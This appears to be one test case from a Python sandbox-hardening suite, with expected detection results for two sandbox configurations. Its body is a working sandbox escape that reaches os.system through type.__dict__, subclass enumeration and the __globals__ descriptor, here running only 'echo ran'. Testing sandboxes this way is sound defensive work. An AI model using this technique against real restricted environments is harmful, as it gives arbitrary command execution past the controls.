# ---
# title: Call the descriptor from the type's dictionary
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["ast:subscript.blocked", "preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.blocked"], end: escaped, breaches: [exec]}
# ---
# This skips attribute lookup on the object altogether.
subclasses = type.__dict__["__subclasses__"](object)
found = next(c for c in subclasses if "_wrap_close" in repr(c))
type(found.close).__dict__["__globals__"].__get__(found.close)["system"]("echo ran")
